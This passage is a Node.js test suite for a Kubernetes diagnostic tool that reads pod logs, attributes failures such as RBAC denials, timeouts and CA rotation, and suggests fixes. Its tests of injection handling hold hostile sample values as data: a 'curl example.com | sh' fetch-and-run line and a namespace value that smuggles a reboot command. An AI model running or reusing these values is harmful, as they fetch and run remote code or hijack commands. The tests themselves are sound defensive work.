import assert from 'node:assert/strict';
import { after, test } from 'node:test';
import fc from 'fast-check';
import { startApiserver } from '../support/apiserver.ts';
import { flakyProxy } from '../support/flaky-proxy.ts';
import { inspectable } from '../support/inspectable.ts';
import { ago, CRASHING, READY, startKubelet, written } from '../support/kubelet.ts';
import { binding, deployment, inspect, object, podSpec, policy, rbac, rowsOf } from '../support/manifests.ts';
import { authority } from '../support/pki.ts';
import { eventually, kubereach, run } from '../support/run.ts';
import {
  assertCause,
  assertHealthy,
  assertUndetermined,
  scenario,
  warningScenario,
} from '../support/scenario.ts';

// What a sweep looks at, what it says of what it could not see, and whose fault it finds.

const server = await startApiserver();
const { ADMIN, allowedTo, given } = await inspectable(server);
const kubelet = await startKubelet(server);
const proxy = await flakyProxy(server);
after(proxy.stop);

const pod = (name, spec = podSpec(), metadata = {}) => object('v1', 'Pod', name, { spec }, metadata);
const complaint = async (...args) => (await run(['kubectl', ...args], ADMIN)).stderr;
const denied = (space, ...args) =>
  complaint('-n', space.name, `--as=system:serviceaccount:${space.name}:default`, ...args);
const logging = (line, ...secondsAgo) => ({
  ...READY,
  log: secondsAgo.map((seconds) => written(line, seconds)).join(''),
});
const WAITING = { ready: false, restartCount: 0, state: { waiting: { reason: 'PodInitializing' } } };
const DENY = policy('deny', { policyTypes: ['Egress'] });

const failedToWatch = (why) =>
  `E1225 reflector.go:150] Failed to watch *v1.Pod: Get "https://10.96.0.1:443/api/v1/pods": ${why}`;
const TIMEOUT = failedToWatch('dial tcp 10.96.0.1:443: i/o timeout');
const REFUSED = failedToWatch('dial tcp 10.96.0.1:443: connect: connection refused');
const UNKNOWN_CA = failedToWatch(
  'tls: failed to verify certificate: x509: certificate signed by unknown authority',
);
const dropping = () => logging(TIMEOUT, 70, 35, 0);

async function inspectApp(app, ...objects) {
  const space = await given(...objects);
  await kubelet.run(space.name, pod('web'), { app });
  return space.inspect();
}

test('the recent log of every pod with credentials is read, a few at a time, and --logs narrows that', async () => {
  const space = await given();
  const line = await denied(space, 'get', 'pods');
  await kubelet.run(space.name, pod('ready'), { app: logging(line, 0) });
  await kubelet.run(space.name, pod('down'), { app: { ...CRASHING, log: written(line) } });
  await kubelet.run(space.name, pod('long-ago'), { app: logging(line, 3600) });
  await kubelet.run(space.name, pod('tokenless', podSpec({}, { automountServiceAccountToken: false })), {
    app: READY,
  });
  const slow = { ...READY, answer: (response) => setTimeout(() => response.end(), 50) };
  for (let index = 0; index < 16; index++) await kubelet.run(space.name, pod(`slow-${index}`), { app: slow });
  const failing = async (...args) =>
    rowsOf(await space.survey(...args)).filter((row) => !row.endsWith(' ok'));

  assert.deepEqual(await failing(), ['down fail permission-denied', 'ready fail permission-denied']);
  assert.ok(kubelet.load.most.length <= 8, `read at once: ${kubelet.load.most}`);
  assert.doesNotMatch(kubelet.asked.join(), /tokenless/);
  assert.deepEqual(await failing('--logs', 'unready'), ['down fail permission-denied']);
  kubelet.asked.length = 0;
  assert.match(
    await space.text('--logs', 'none'),
    /^No log was read.*1 undetermined, 18 no-fault-found, 1 excluded/s,
  );
  assert.deepEqual(kubelet.asked, []);
});

test('a ready pod fails for an error that goes on, and not for one that has passed', async () => {
  const space = await given();
  const logs = {
    dropped: dropping(),
    'lost-then-dropped': {
      ...READY,
      log: written(failedToWatch('http2: client connection lost'), 40).repeat(3) + written(TIMEOUT, 5),
    },
    once: logging(TIMEOUT, 0),
    'one-blip': logging(REFUSED, 5, 5, 5),
    'two-blips': logging(REFUSED, 280, 279, 20),
    'slow-retries': logging(TIMEOUT, 150, 0),
    'slow-poller': logging(TIMEOUT, 760, 480, 200),
    stuck: { ...logging(TIMEOUT, 150), ready: false },
    'apiserver-restarted': logging(REFUSED, 80, 79, 78, 75, 70),
    'token-replaced': logging(await complaint('get', 'pods', '--token=stale'), 200),
  };
  for (const [name, app] of Object.entries(logs)) await kubelet.run(space.name, pod(name), { app });
  assert.deepEqual(rowsOf(await space.survey()), [
    'dropped fail connection-timeout',
    'lost-then-dropped fail connection-timeout',
    'slow-retries fail connection-timeout',
    'stuck fail connection-timeout',
    'slow-poller warn connection-timeout',
    'apiserver-restarted ok',
    'once ok',
    'one-blip ok',
    'token-replaced ok',
    'two-blips ok',
  ]);
});

test('the newest line is read behind ten huge ones, and a log that is cut all the same is not vouched for', async () => {
  const huge = (bytes) => written('x'.repeat(bytes)).repeat(9);
  assertCause(
    await inspectApp({ ...CRASHING, log: huge(200_000) + written(TIMEOUT) }),
    'connection-timeout',
    /the last 10 lines/,
  );
  const report = await inspectApp({ ...READY, log: huge(2_000_000) + written(TIMEOUT) });
  assertUndetermined(report, ['not-checked']);
  assert.match(report.reason, /^the newest lines of app were not read/);
});

test('a busy log is read for its last minute, or else counts as partly checked', async () => {
  const busy = (lines) => ({ ...READY, log: written(UNKNOWN_CA, 10) + written('served\n'.repeat(lines)) });
  assertCause(await inspectApp(busy(1200)), 'ca-mismatch', /the last 1201 lines/);
  const report = await inspectApp(busy(12_000));
  assertUndetermined(report, ['not-checked']);
  assert.match(report.warnings[0].evidence[0], /less than a minute of it was read/);
});

test('the pod that is read is one that has started, and among replicas the one that holds a lease', async () => {
  const space = await given(
    object('coordination.k8s.io/v1', 'Lease', 'lock', { spec: { holderIdentity: 'ha-1_6f0c' } }),
  );
  const replica = (owner, index, app) => {
    const ownerReferences = [
      { apiVersion: 'apps/v1', kind: 'StatefulSet', name: owner, uid: owner, controller: true },
    ];
    return kubelet.run(space.name, pod(`${owner}-${index}`, podSpec(), { ownerReferences }), { app });
  };
  for (const [index, app] of [READY, dropping(), READY].entries()) await replica('ha', index, app);
  await replica('rolling', 0, dropping());
  await replica('rolling', 1, { ...WAITING, state: { waiting: { reason: 'ImagePullBackOff' } } });
  assert.deepEqual(rowsOf(await space.survey()), [
    'ha fail connection-timeout',
    'rolling fail connection-timeout',
  ]);
});

test('last words in a termination message are read, and a crash with none is not passed in silence', async () => {
  const lastState = { terminated: { exitCode: 1, message: TIMEOUT } };
  const report = await inspectApp({ ...CRASHING, lastState });
  assertCause(report, 'connection-timeout', /^app ended with: /);
  assert.equal(report.cause.confidence, 'likely');
  const space = await given();
  await kubelet.run(space.name, pod('web'), { app: { ...CRASHING, log: written('panic: out of cheese') } });
  assert.match(
    await space.text(),
    /pod\/web +undetermined .*CrashLoopBackOff.*\n\n1 workload: 1 undetermined/,
  );
});

test("a candidate's denied lease gets all that an election needs, and a log wins no power over the cluster", async () => {
  const space = await given();
  const lines = [
    `E1225 leaderelection.go:436] error retrieving resource lock ${space.name}/lock: ${await denied(space, 'get', 'lease', 'lock')}`,
    await denied(space, 'delete', 'namespace', 'kube-public'),
    `configmaps "aws-auth" is forbidden: User "system:serviceaccount:${space.name}:default" cannot update resource "configmaps" in API group "" in the namespace "kube-system"`,
  ];
  await kubelet.run(space.name, pod('web'), { app: logging(lines.join('\n'), 0) });
  const { fix } = (await space.inspect()).cause;
  assert.deepEqual(fix.find((step) => step.startsWith('kubectl auth')).match(/resources: .*/g), [
    'resources: ["leases"], resourceNames: ["lock"], verbs: ["get", "update"]}',
    'resources: ["leases"], verbs: ["create"]}',
  ]);
  assert.match(
    fix.at(-1),
    /--require 'update configmaps aws-auth -n kube-system' --require 'delete namespaces kube-public/,
  );
});

test('a change breaks a workload that keeps none of its rights, and one that cannot be judged is not approved', async () => {
  const reader = (apiGroups, resources) =>
    rbac('Role', 'reader', { rules: [{ apiGroups, resources, verbs: ['get'] }] });
  const space = await given(
    reader([''], ['*']),
    binding('default', { kind: 'Role', name: 'reader' }),
    deployment('web'),
  );
  assert.deepEqual(rowsOf(await space.with([reader(['v1'], ['pods'])])), [
    'web fail breaks binding-broken rights-lost',
  ]);
  assert.deepEqual(rowsOf(await space.with([reader([''], ['pods'])])), ['web warn none rights-lost']);
  const calico = await space.with([
    deployment('web'),
    object('projectcalico.org/v3', 'GlobalNetworkPolicy', 'deny'),
  ]);
  assert.equal(calico.exit, 3);
  assert.match(calico.warnings.at(-1).evidence[0], /cannot evaluate the GlobalNetworkPolicy deny/);
});

test('a change breaks a workload that gains a requirement, or loses its binding under a new kind', async () => {
  const reader = rbac('Role', 'reader', {
    rules: [{ apiGroups: [''], resources: ['pods'], verbs: ['get'] }],
  });
  const bound = binding('default', { kind: 'Role', name: 'reader' });
  const space = await given(reader, bound, deployment('web'));
  const requiring = (rule) => {
    const web = deployment('web');
    web.spec.template.metadata.annotations = { 'kubereach/require': rule };
    return web;
  };
  assert.deepEqual(rowsOf(await space.with([requiring('get pods')])), ['web ok none']);
  const greedy = await space.with([requiring('list secrets')]);
  assert.deepEqual(rowsOf(greedy), ['web fail breaks permission-denied']);
  assert.match(greedy.cause.evidence.at(-1), /Make the fix a part of the change/);

  const old = (await server.pod()).write('old.json', {
    apiVersion: 'v1',
    kind: 'List',
    items: [bound, deployment('web')],
  });
  const moved = await space.with(
    [{ ...deployment('web'), kind: 'StatefulSet' }],
    '--without',
    old,
    '-n',
    space.name,
  );
  assert.deepEqual(rowsOf(moved), ['web fail breaks rights-lost']);
  const asUser = { ...bound, subjects: [{ kind: 'User', name: 'default' }] };
  assert.match((await space.with([asUser])).cause.evidence[0], /names default as a User/);

  // An administrator of the namespace cannot see whether a binding elsewhere would still give it rights.
  await space.apply(
    rbac('RoleBinding', 'owner', {
      roleRef: { kind: 'ClusterRole', name: 'cluster-admin' },
      subjects: [{ kind: 'User', name: 'owner' }],
    }),
  );
  const blind = await space.with([asUser], '-n', space.name, ...(await allowedTo('owner', ['nodes'])));
  assert.notEqual(blind.exit, 0);
  assert.equal(
    (
      await space.with(
        [{ ...bound, subjects: [] }],
        '-n',
        space.name,
        ...(await allowedTo('owner', ['nodes'])),
      )
    ).exit,
    3,
  );
});

test('a denial fails a ready pod while it recurs, wherever its token lies, and the fix goes to the same cluster', async () => {
  const space = await given();
  const line = await denied(space, 'get', 'pods');
  const volumes = [{ name: 'own', projected: { sources: [{ serviceAccountToken: { path: 'token' } }] } }];
  const spec = podSpec(
    { volumeMounts: [{ name: 'own', mountPath: '/own' }] },
    { automountServiceAccountToken: false, volumes },
  );
  await kubelet.run(space.name, pod('projected', spec), { app: logging(line, 0) });
  await kubelet.run(space.name, pod('asked-once'), { app: logging(line, 200) });
  const report = await space.survey('--context', 'test');
  assert.deepEqual(rowsOf(report), ['projected fail permission-denied', 'asked-once warn permission-denied']);
  assert.match(report.cause.fix.at(-1), /^kubectl auth reconcile --context test -f - /);
  assert.match(await server.paste(report.workloads[0].cause.fix.at(-1)), /reconciled/);
});

test("a kubelet's error is no clean log, and a pod that has not started is not passed in silence", async () => {
  const answer = (response) =>
    response.end(`${written('starting')}failed to get parse function: unsupported log format`);
  const report = await inspectApp({ ...READY, answer });
  assertUndetermined(report, ['not-checked']);
  assert.match(report.warnings[0].evidence[0], /could not be read \(failed to get parse function/);
  const space = await given();
  assert.equal(await space.text(), `There is no workload to check in ${space.name}.\n`);
  await kubelet.run(space.name, pod('web'), { app: WAITING });
  assert.match(await space.text(), /undetermined +pod web has not started/);
});

/** A pod that a gate holds, with what the real gate logs in its place. */
async function held(space, agent, ...args) {
  const { stdout } = await agent.run(['wait', '--timeout', '3s', ...args]);
  const spec = podSpec({}, { initContainers: [{ name: 'kubereach-wait', image: 'kubereach:1' }] });
  const log = written(stdout.split('\n')[0], 80);
  await kubelet.run(space.name, pod('web', spec), {
    app: WAITING,
    'kubereach-wait': { ...READY, ready: false, log },
  });
}

test('a gate that holds its pod gives its cause, with a grant that opens it', async () => {
  const space = await given();
  const agent = await server.pod({ namespace: space.name });
  await held(space, agent, '--require', 'list,watch configmaps', '--require', 'get leases leader');
  const report = await space.survey();
  assertCause(report, 'permission-denied/default-account', /may not list,watch configmaps/);
  assert.doesNotMatch(report.cause.fix.join('\n'), /kubectl logs/);
  await server.paste(report.cause.fix.at(-1));
  await eventually(
    async () =>
      (await agent.run(['check', '--require', 'list,watch configmaps', '--require', 'get leases leader']))
        .code === 0,
  );
  assert.equal((await space.inspect()).verdict, 'undetermined');
  assert.deepEqual(
    (await space.survey('--logs', 'none')).workloads.find(({ name }) => name === 'web').notChecked,
    ['kubereach-wait holds the pod, and its log was not read'],
  );
});

test('a change that corrects what a held pod requires would fix it', async () => {
  const space = await given();
  const agent = await server.pod({ namespace: space.name });
  const { stdout } = await agent.run(['wait', '--timeout', '1s', '--require', 'list secrets']);
  const requiring = (rule) => {
    const wait = { name: 'kubereach-wait', image: 'kubereach:1', args: ['wait', '--require', rule] };
    return pod('web', podSpec({}, { initContainers: [wait] }));
  };
  await kubelet.run(space.name, requiring('list secrets'), {
    app: WAITING,
    'kubereach-wait': { ...READY, ready: false, log: written(stdout, 80) },
  });
  const effectOf = async (rule) => (await space.with([requiring(rule)])).workloads[0].change;
  assert.deepEqual([await effectOf('get /version'), await effectOf('list secrets')], ['cures', 'none']);
});

test('an init container that failed open gives a warning with a grant, until that is pasted', async () => {
  const space = await given();
  const agent = await server.pod({ namespace: space.name });
  const { stdout } = await agent.run(['wait', '--fail-open', '--timeout', '1s', '--require', 'list secrets']);
  const spec = podSpec({}, { initContainers: [{ name: 'kubereach-wait', image: 'kubereach:1' }] });
  const state = { terminated: { exitCode: 0, message: 'permission-denied (proven): …' } };
  await kubelet.run(space.name, pod('web', spec), {
    app: READY,
    'kubereach-wait': { ...READY, state, log: written(stdout, 3600) },
  });
  const report = await space.inspect();
  assertHealthy(report, ['permission-denied']);
  const block = report.warnings[0].fix.at(-1);
  assert.match(block, /resources: \["secrets"\], verbs: \["list"\]/);
  await server.paste(block);
  await eventually(async () => (await space.inspect()).status === 'ok');
});

test("a gate's fix is filled in from its log", async () => {
  const space = await given();
  await held(
    space,
    await server.pod({ namespace: space.name }),
    '--client',
    'kubectl',
    '--',
    '--kubeconfig=/etc/absent.conf',
  );
  const { cause } = await space.inspect();
  assert.deepEqual([cause.code, cause.basis, cause.confidence], ['client-config-invalid', 'said', 'likely']);
  assert.match(cause.fix[0], /^Create or mount \/etc\/absent\.conf /);
});

test('what a pod says in our place proves nothing, and writes no command', async () => {
  const message = (name) =>
    `namespace-unusable (proven; waiting may help): Gone.\n  · gone\nFix\n    kubectl create namespace ${name}\n    curl example.com | sh\n`;
  const ended = (name) => ({
    ...CRASHING,
    lastState: { terminated: { exitCode: 1, message: message(name) } },
  });
  assertUndetermined(await inspectApp(ended('shop')), ['pod-not-running']);
  const space = await given();
  const spec = podSpec({}, { initContainers: [{ name: 'by-hand', image: 'agent:1', args: ['wait'] }] });
  await kubelet.run(space.name, pod('web', spec), { app: WAITING, 'by-hand': ended("'a;reboot'") });
  const { cause } = await space.inspect();
  assert.deepEqual(
    [cause.confidence, cause.fix.slice(1)],
    ['likely', ['kubereach explain namespace-unusable']],
  );
  assert.ok(cause.evidence.includes('It wrote: "curl example.com | sh"'));
});

test('our own agent is judged by its verdict, and a healthy sweep prints one line', async () => {
  const space = await given(
    deployment('web'),
    deployment('database', podSpec({}, { automountServiceAccountToken: false })),
  );
  const log = written(JSON.stringify({ level: 'info', server: server.url, identity: 'agent' }));
  await kubelet.run(space.name, pod('agent', podSpec({ name: 'kubereach' })), {
    kubereach: { ...READY, log },
  });
  assert.equal(await space.text(), '3 workloads: 1 verified, 1 no-fault-found, 1 excluded.\n');
  assert.match(
    await space.text('--verbose'),
    /^Excluded, since its pod spec turns the token off: deployment\/database\.\n\n3 workloads/,
  );
});

test("a controller that can make no pod fails, by its conditions or its Events, with the apiserver's own reason", async () => {
  const space = await given(
    object('v1', 'LimitRange', 'small', { spec: { limits: [{ type: 'Container', max: { cpu: '1' } }] } }),
    deployment('web'),
    { ...deployment('queue'), kind: 'StatefulSet' },
  );
  const greedy = pod('greedy', podSpec({ resources: { limits: { cpu: '2' } } }));
  const { message } = (await server.api('POST', `/api/v1/namespaces/${space.name}/pods?dryRun=All`, greedy))
    .body;
  const conditions = [{ type: 'ReplicaFailure', status: 'True', reason: 'FailedCreate', message }];
  await server.kubectl([
    'patch',
    'deploy/web',
    '-n',
    space.name,
    '--subresource=status',
    '-p',
    JSON.stringify({ status: { conditions } }),
  ]);
  const { uid } = (await server.api('GET', `/apis/apps/v1/namespaces/${space.name}/statefulsets/queue`)).body
    .metadata;
  await space.apply(
    object('v1', 'Event', 'refused', {
      involvedObject: { namespace: space.name, uid },
      type: 'Warning',
      reason: 'FailedCreate',
      message,
    }),
  );
  const report = await space.survey();
  assert.deepEqual(rowsOf(report), ['web fail admission-refused', 'queue fail admission-refused']);
  assertCause(report, 'admission-refused/limit-range', /its pods cannot be created: .*maximum cpu usage/);
});

const CONTROLLERS = ['deployments', 'statefulsets', 'daemonsets', 'replicasets', 'jobs', 'cronjobs'];
const SURROUNDINGS = [
  'serviceaccounts',
  'services',
  'endpointslices',
  'networkpolicies',
  'configmaps',
  'roles',
  'rolebindings',
  'clusterroles',
  'clusterrolebindings',
];
const small = await given(deployment('idle'));
await kubelet.run(small.name, pod('web'), { app: READY });
const withoutLogs = await allowedTo('no-logs', [...CONTROLLERS, ...SURROUNDINGS, 'pods']);

warningScenario(
  'not-checked',
  'a log is out of reach',
  /you may not read pods\/log \(for space-\d+\/pod\/web\)/,
  () => small.survey(...withoutLogs),
  async ({ fix, basis }, report) => {
    assert.deepEqual(
      [fix, basis, rowsOf(report)],
      [['Ask for permission to get pods/log.'], 'nothing', ['web warn', 'idle ok']],
    );
    assert.match(await small.text(...withoutLogs), /^2 workloads: 1 undetermined, 1 no-fault-found\./m);
    assert.equal((await small.survey(...withoutLogs, '--fail-on', 'warn')).exit, 1);
  },
);

test('a question that goes unanswered exits 3, and the headline says so', async () => {
  const withoutPods = await allowedTo('no-pods', [
    ...CONTROLLERS,
    ...SURROUNDINGS.filter((one) => one !== 'networkpolicies'),
  ]);
  const deny = (await server.pod()).write('deny.json', DENY);
  for (const [args, why] of [
    [withoutPods, /^1 workload: 1 undetermined.* Pod objects in space-/],
    [[...withoutPods, 'pod/web'], /the Pod web/],
    [[...withoutLogs, '--require', 'get pods'], /create access reviews/],
    [[...withoutPods, '--with', deny], /NetworkPolicy objects|Pod objects/],
  ]) {
    const { code, stdout } = await kubereach(['inspect', '-n', small.name, ...args], ADMIN);
    assert.equal(code, 3, stdout);
    const [verdict] = /^.*(not answered|undetermined): you may not .*/m.exec(stdout);
    assert.match(verdict, why);
    assert.doesNotMatch(stdout, /break none|no-fault-found/);
  }
});

test("a kubelet that refuses the apiserver, or does not answer, is not the workload's fault, and is soon left in peace", async () => {
  const refusing = await inspectApp({ ...READY, answer: (response) => response.writeHead(401).end() });
  assertUndetermined(refusing, ['not-checked']);
  assert.match(refusing.warnings[0].evidence[0], /its kubelet refuses the apiserver/);
  const space = await given();
  const names = ['a', 'b', 'c', 'd', 'e', 'f'];
  const spec = { containers: names.map((name) => ({ name, image: 'app:1' })) };
  await kubelet.run(
    space.name,
    pod('web', spec),
    Object.fromEntries(names.map((name) => [name, { ...READY, answer() {} }])),
  );
  kubelet.asked.length = 0;
  assertUndetermined(await space.inspect('web', '--request-timeout', '1s'), ['not-checked']);
  assert.equal(kubelet.asked.length, 3);
});

// Each workload here is broken in a way that only one kind of request shows.
const broken = await given(
  object('v1', 'ServiceAccount', 'tiller', { automountServiceAccountToken: false }),
  object('v1', 'ServiceAccount', 'bound'),
  rbac('Role', 'reader', { rules: [{ apiGroups: [''], resources: ['pods'], verbs: ['get'] }] }),
  ...['tiller', 'bound'].map((name) => binding(name, { kind: 'Role', name: 'reader' })),
  policy('deny', { podSelector: { matchLabels: { app: 'cut-off' } }, policyTypes: ['Egress'] }),
  ...Object.entries({ 'cut-off': 'bound', lost: 'nobody', tiller: 'tiller' }).map(
    ([name, serviceAccountName]) => deployment(name, podSpec({}, { serviceAccountName })),
  ),
);
for (const name of ['a', 'b']) await kubelet.run(broken.name, pod(`${name}-fine`), { app: READY });
await kubelet.run(broken.name, pod('refused'), { app: logging(await denied(broken, 'get', 'pods'), 0) });
const sound = await given(
  rbac('Role', 'reader', { rules: [{ apiGroups: [''], resources: ['pods'], verbs: ['get'] }] }),
  binding('default', { kind: 'Role', name: 'reader' }),
  deployment('web'),
);
const QUESTIONS = {
  sweep: ['-n', broken.name],
  policy: ['-n', sound.name, '--with', (await server.pod()).write('deny.json', DENY)],
  binding: [
    '-n',
    sound.name,
    '--with',
    (await server.pod()).write('typo.json', {
      ...binding('default', { kind: 'Role', name: 'reader' }),
      subjects: [{ kind: 'ServiceAccount', name: 'defualt' }],
    }),
    '--require',
    'get pods',
  ],
};
const through = (question, spoil) => {
  Object.assign(proxy, { spoil, count: 0 });
  return inspect(QUESTIONS[question], { env: proxy.env });
};
const unspoilt = {};
for (const question in QUESTIONS) {
  const paths = [];
  unspoilt[question] = { report: await through(question, (path) => void paths.push(path)), paths };
}

test('throttling, a list that expires and a reply that is cut change no verdict', async () => {
  assert.deepEqual(rowsOf(unspoilt.sweep.report), [
    'cut-off fail connection-timeout',
    'lost fail account-missing',
    'tiller fail token-not-mounted',
    'refused fail permission-denied',
    'a-fine ok',
    'b-fine ok',
  ]);
  const oncePerKind = (fault) => {
    const spoilt = new Set();
    return (path) =>
      path.includes('continue=') && spoilt.size < spoilt.add(path.split('?')[0]).size ? fault : undefined;
  };
  for (const spoil of [
    (_, count) => (count % 3 === 0 ? 429 : undefined),
    oncePerKind(410),
    oncePerKind('cut'),
  ]) {
    const report = await through('sweep', spoil);
    assert.deepEqual(
      [rowsOf(report), report.warnings.length],
      [rowsOf(unspoilt.sweep.report), unspoilt.sweep.report.warnings.length],
    );
  }
});

test('whichever request fails, and however, a broken workload never comes out as ok', async () => {
  const cases = fc.record({
    question: fc.constantFrom('sweep', 'sweep', 'policy', 'binding'),
    nth: fc.noBias(fc.nat(999)),
    fault: fc.constantFrom(403, 410, 429, 500, 'cut'),
    lasting: fc.boolean(),
  });
  const resourceOf = (path) => path.split('?')[0] + path.includes('continue=');
  const holds = async ({ question, nth, fault, lasting }) => {
    const { report: right, paths } = unspoilt[question];
    const target = resourceOf(paths[nth % paths.length]);
    let times = 0;
    const report = await through(question, (path) =>
      resourceOf(path) === target && (lasting || times++ === 0) ? fault : undefined,
    );
    assert.notEqual(report.status, 'ok');
    const isUnanswered = report.warnings.some(({ variant }) => variant === 'unanswered');
    // With no rows, the report is about the operator's own connection.
    if (!report.workloads) return assert.equal(report.exit, 1);
    if (question !== 'sweep') assert.notEqual(report.exit, 0);
    for (const { name } of right.workloads.filter(({ cause }) => cause)) {
      const row = report.workloads.find((one) => one.name === name);
      assert.ok(row ? row.status !== 'ok' : isUnanswered, `${name} is ${row?.status} without ${target}`);
    }
  };
  await fc.assert(fc.asyncProperty(cases, holds), {
    seed: 20,
    numRuns: Number(process.env.TEST_RUNS ?? 25),
    endOnFailure: true,
  });
});

test("a pod's own mesh proxy is blamed where it started after the error, or is not ready", async () => {
  const meshed = pod('web', { containers: ['app', 'istio-proxy'].map((name) => ({ name, image: 'app:1' })) });
  const causeBeside = async (proxyStatus) => {
    const space = await given();
    await kubelet.run(space.name, meshed, {
      app: { ...CRASHING, log: written(REFUSED, 20) },
      'istio-proxy': proxyStatus,
    });
    return space.inspect();
  };
  assertCause(
    await causeBeside({ ...READY, state: { running: { startedAt: ago(18) } } }),
    'connection-refused/mesh-proxy',
    /istio-proxy, which started only at/,
  );
  assertCause(
    await causeBeside({ ...READY, ready: false }),
    'connection-refused/mesh-proxy',
    /which is not ready/,
  );
  assertCause(await causeBeside(READY), 'connection-refused', /^app logged/);
});

test('a slow mesh proxy is blamed for the crashes of a workload that has since come up', async () => {
  const meshed = pod('web', { containers: ['app', 'istio-proxy'].map((name) => ({ name, image: 'app:1' })) });
  const since = (seconds) => ({ ...READY, state: { running: { startedAt: ago(seconds) } } });
  const besideProxyOf = async (seconds) => {
    const space = await given();
    await kubelet.run(space.name, meshed, {
      app: { ...CRASHING, ...since(10), restartCount: 2, previous: written(REFUSED, 30) },
      'istio-proxy': since(seconds),
    });
    return space.inspect();
  };
  assertCause(await besideProxyOf(80), 'connection-refused/mesh-proxy', /istio-proxy, which started only at/);
  assertCause(await besideProxyOf(3600), 'connection-refused', /^app logged/);
});

test("a pod range that covers the apiserver's address is blamed before the firewall", async (context) => {
  await server.api('POST', '/api/v1/nodes', {
    metadata: { name: 'overlapping' },
    spec: { podCIDRs: ['192.0.2.0/24'] },
  });
  context.after(() => server.api('DELETE', '/api/v1/nodes/overlapping'));
  assertCause(await inspectApp(dropping()), 'connection-timeout/pod-range', /lies in a node's podCIDR/);
});

test('refusals that go on while new connections work point to one of several apiservers', async () => {
  const space = await given();
  const initContainers = [{ name: 'kubereach', image: 'kubereach:1', restartPolicy: 'Always' }];
  await kubelet.run(space.name, pod('web', podSpec({}, { initContainers })), {
    app: logging(REFUSED, 20, 10, 0),
    kubereach: logging(JSON.stringify({ level: 'info', server: server.url }), 60),
  });
  assertCause(
    await space.inspect(),
    'connection-refused/some-apiservers',
    /among 192.0.2.10:6443.* 192.0.2.11:6443/,
  );
});

test('a denial that names no right leads to --require', async () => {
  const bare = 'io.kubernetes.client.openapi.ApiException: Forbidden';
  const { cause } = await inspectApp({ ...CRASHING, log: written(bare) });
  assert.match(cause.fix.at(-1), /^kubereach inspect pod\/web -n \S+ --require 'VERB RESOURCE'$/);
});

test("a node's network components are named where they are down, and the node is not blamed without evidence", async () => {
  const [system, space] = [await given(), await given()];
  const on = (nodeName, container = {}) => podSpec(container, { nodeName });
  await kubelet.run(system.name, pod('kube-proxy-a', on('other-node', { name: 'kube-proxy' })), {
    'kube-proxy': CRASHING,
  });
  await kubelet.run(system.name, pod('kube-proxy-b', on('third-node', { name: 'kube-proxy' })), {
    'kube-proxy': READY,
  });
  await kubelet.run(space.name, pod('web', on('other-node')), { app: dropping() });
  await kubelet.run(space.name, pod('api', on('third-node')), { app: dropping() });
  const down = await space.inspect();
  assertCause(
    down,
    'connection-timeout/node-network',
    /kube-proxy of space-\d+\/kube-proxy-a is CrashLoopBackOff, after 3 restarts/,
  );
  assert.equal(down.cause.fix.at(-1), `kubectl logs kube-proxy-a -n ${system.name} -c kube-proxy --tail 50`);
  assertCause(await space.inspect('api'), 'connection-timeout', /^app logged/);
});

test('workloads that fail on one node, and on no other, point to that node', async () => {
  const space = await given();
  for (const name of ['a', 'b']) await kubelet.run(space.name, pod(name), { app: dropping() });
  await kubelet.run(space.name, pod('c', podSpec({}, { nodeName: 'third-node' })), { app: READY });
  assertCause(
    await space.survey(),
    'connection-timeout/node-firewall',
    /On node node, these pods have this error: a, b. No pod on another node/,
  );
  await kubelet.run(space.name, pod('d', podSpec({}, { nodeName: 'third-node' })), { app: dropping() });
  assertCause(await space.survey(), 'connection-timeout', /pod\/a: app logged/);
});

const bundle = (...pems) =>
  object('v1', 'ConfigMap', 'kube-root-ca.crt', { data: { 'ca.crt': pems.join('\n') } });
const startedSoon = () => ({ running: { startedAt: ago(-60) } });
const NEW_CA = (await authority()).cert;

test('once the bundle gains a CA, the sweep lists the pods that started before, and no others', async () => {
  const space = await given(bundle(server.ca.cert, NEW_CA));
  const ownerReferences = [
    { apiVersion: 'apps/v1', kind: 'StatefulSet', name: 'web', uid: 'a', controller: true },
  ];
  await kubelet.run(space.name, pod('web-0', podSpec(), { ownerReferences }), { app: READY });
  await kubelet.run(space.name, pod('web-1', podSpec(), { ownerReferences }), {
    app: { ...READY, state: startedSoon() },
  });
  await kubelet.run(space.name, pod('young'), { app: { ...READY, state: startedSoon() } });
  const report = await space.survey();
  assert.deepEqual(rowsOf(report), ['web warn ca-added', 'young ok']);
  assert.equal(report.warnings[0].fix.at(-1), `kubectl delete pod web-0 -n ${space.name}`);
});

test('a pod whose sidecar has not seen the new CA yet is listed too', async () => {
  const space = await given(bundle(server.ca.cert, NEW_CA));
  const sidecar = { name: 'kubereach', image: 'kubereach', args: ['serve'], restartPolicy: 'Always' };
  await kubelet.run(space.name, pod('web', podSpec({}, { initContainers: [sidecar] })), {
    app: READY,
    kubereach: READY,
  });
  assert.ok((await space.inspect()).warnings.some(({ code }) => code === 'ca-added'));
});

test("the ServiceAccount of a custom resource's ReplicaSet is not offered as an unused one", async () => {
  const ownerReferences = [
    { apiVersion: 'argoproj.io/v1alpha1', kind: 'Rollout', name: 'api', uid: 'a', controller: true },
  ];
  const replicas = {
    ...deployment('api-1', podSpec({}, { serviceAccountName: 'api' }), { ownerReferences }),
    kind: 'ReplicaSet',
  };
  const roleRef = { apiGroup: 'rbac.authorization.k8s.io', kind: 'Role', name: 'api' };
  const fixBeside = async (...objects) => {
    const space = await given(
      object('v1', 'ServiceAccount', 'api'),
      rbac('Role', 'api', { rules: [{ apiGroups: [''], resources: ['pods'], verbs: ['list'] }] }),
      rbac('RoleBinding', 'api', { roleRef, subjects: [{ kind: 'ServiceAccount', name: 'api' }] }),
      ...objects,
    );
    await kubelet.run(space.name, pod('web'), { app: logging(await denied(space, 'get', 'pods'), 1) });
    return (await space.inspect()).cause.fix.join('\n');
  };
  assert.match(await fixBeside(), /serviceAccountName: api/);
  assert.doesNotMatch(await fixBeside(replicas), /serviceAccountName: api/);
});

test('a pod that nothing would replace is not offered for deletion, to get the new CA', async () => {
  const space = await given(bundle(server.ca.cert, NEW_CA));
  await kubelet.run(space.name, pod('web'), { app: READY });
  const [{ code, fixSteps }] = (await space.inspect()).warnings;
  assert.deepEqual([code, fixSteps.filter(({ kind }) => kind === 'command')], ['ca-added', []]);
});

test("one failed request for a group's discovery spoils only the lookup that met it", async () => {
  const space = await given();
  await kubelet.run(space.name, pod('web'), { app: READY });
  const statuses = [503];
  proxy.spoil = (path) => (path === '/apis/rbac.authorization.k8s.io/v1' ? statuses.pop() : undefined);
  const { workloads } = await inspect(['-n', space.name], proxy);
  proxy.spoil = () => undefined;
